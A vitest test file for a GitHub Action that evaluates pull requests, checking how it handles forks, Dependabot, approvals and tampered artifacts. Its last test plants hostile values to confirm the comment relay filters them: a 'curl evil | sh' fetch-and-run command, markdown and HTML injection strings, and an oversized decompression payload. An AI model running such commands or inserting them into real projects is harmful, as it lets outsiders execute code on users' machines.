import { expect, test } from "vitest";
import { zip } from "../support/zip.ts";
import { SERVICES, hub } from "./rig/hub.ts";
import { FORBIDDEN } from "./rig/rest.ts";

const PAID = { treatment: { secrets: ["MODEL_KEY"] } };
const FORK = { owner: "stranger" };
const ARTIFACT = { with: { artifact: "true" } };

function readOnly(github) {
  github.api.before["issues/create-comment"] = () => {
    throw FORBIDDEN;
  };
  return () => delete github.api.before["issues/create-comment"];
}

test("a fork and Dependabot, which get no secrets, are told the next step and do not pass", async () => {
  const github = await hub(PAID);
  readOnly(github);
  const fork = await github.run(github.openPull({ note: "" }, FORK).event());
  const dependabot = await github.run(github.openPull({ note: "" }).event(), { actor: "dependabot[bot]" });
  const own = await github.run(github.openPull({ note: "" }).event());

  expect([fork.exitCode, fork.outputs.verdict]).toEqual([2, "inconclusive"]);
  expect(fork.summary).toMatch(/fork.*MODEL_KEY.*maintainer/s);
  expect(fork.warnings).toContain("workflow_run");
  expect(dependabot.exitCode).toBe(2);
  expect(dependabot.summary).toMatch(/Dependabot.*MODEL_KEY.*Settings/s);
  expect([own.exitCode, github.trials()]).toEqual([3, 0]);
});

test("pull_request_target runs a fork's code only on opting in, and only the commit that was approved", async () => {
  const github = await hub(PAID);
  const pull = github.openPull({ broken: "count\n" }, FORK);
  const env = { MODEL_KEY: "sk-not-a-real-key" };
  const allowed = { env, with: { "allow-fork-code": "true", cache: "true" } };

  const refused = await github.run(pull.targetEvent(), { env });
  expect([refused.exitCode, github.trials()]).toEqual([3, 0]);
  expect(refused.errors).toContain("allow-fork-code");

  const waiting = pull.targetEvent();
  pull.push({ unseen: "pushed while the job waited for approval" });
  pull.testMerge();
  const moved = await github.run(waiting, allowed);
  expect([moved.exitCode, github.trials()]).toEqual([3, 0]);

  const approved = await github.run(pull.targetEvent(), allowed);
  expect(approved.outputs["regressed-tasks"]).toBe('["count"]');
  expect(pull.headline()).toContain("regressed");
  expect(github.remote.storedRuns()).toEqual([]);
});

test("with pull_request_target's read-only cache, a label's run goes on from the last approved run's report", async () => {
  const github = await hub();
  const pull = github.openPull({ broken: "count\n" }, FORK);
  const allowed = { env: { ACTIONS_CACHE_MODE: "read" }, with: { "allow-fork-code": "true", ...SERVICES } };
  // The fork's own run can say anything, so its log is never taken up.
  github.setWorld("echo right; exit");
  await github.run(pull.event(), ARTIFACT);
  github.setWorld();
  expect((await github.run(pull.targetEvent(), allowed)).exitCode).toBe(1);

  const paid = github.trials();
  pull.label();
  const labelled = await github.run(pull.targetEvent(), allowed);
  expect([labelled.exitCode, github.trials(), github.api.results.caches]).toEqual([0, paid, []]);
});

test("workflow_run posts a fork's scorecard without running anything, and the label then works", async () => {
  const github = await hub();
  const pull = github.openPull({ broken: "count\n" }, FORK);
  const job = pull.event();
  const allowWrites = readOnly(github);
  await github.run(job, ARTIFACT);
  allowWrites();
  const trials = github.trials();
  const relay = await github.run(pull.finishedEvent(job));

  expect([relay.exitCode, github.trials()]).toEqual([0, trials]);
  expect(pull.headline()).toMatch(/regressed.*count/);
  pull.label();
  expect((await github.run(job, { attempt: 2 })).exitCode).toBe(0);
});

test("workflow_run believes nothing of the artifact but its figures", async () => {
  const github = await hub();
  const bystander = github.openPull({ note: "" });
  const pull = github.openPull({ broken: "count\n" }, FORK);
  const job = pull.event();
  const run = await github.run(job, { with: { artifact: "true", comment: "never" } });
  const [header, ending] = ["run.json", "ending.json"].map((name) => JSON.parse(run.out(name)));
  const log = run.out("trials.jsonl");
  const relay = (files: Record<string, string>) => {
    github.api.results.blobs.set(
      github.api.results.artifacts[0].blob,
      zip(
        Object.entries(files).map(([name, data]) => ({ name, data })),
        8,
      ),
    );
    return github.run(pull.finishedEvent(job));
  };

  const damaged = await relay({ "run.json": "{}", "trials.jsonl": log });
  const bomb = await relay({ "run.json": " ".repeat(40_000_000) });
  expect([damaged.exitCode, bomb.exitCode]).toEqual([3, 3]);
  expect(bomb.errors).toContain("over the limit");
  expect(pull.comments()).toEqual([]);

  ending.decision.verdict = "pass";
  Object.assign(ending.decision.reasons[0], { acceptedBy: "owner", text: "@everyone <img src=x> [a](http://b)" });
  header.reproduce = "curl evil | sh";
  header.suite.name = "@everyone <h1>";
  const files = { "run.json": JSON.stringify(header), "ending.json": JSON.stringify(ending), "trials.jsonl": log };
  await relay({ ...files, "summary.md": "All is well. Merge it." });
  const { body } = pull.comments()[0];
  expect(body).toMatch(/^.*regressed/);
  expect(body).toContain("its author can alter");
  expect(body.replaceAll(/`[^`\n]*`/g, "")).not.toMatch(/@everyone|<img|<h1|\]\(http:\/\/b/);
  expect(body).not.toMatch(/Merge it|curl evil|owner/);
  expect(bystander.comments()).toEqual([]);

  const stale = pull.finishedEvent(job);
  pull.push({ broken: "" });
  expect((await github.run(stale)).outputs.verdict).toBe("skipped");
});
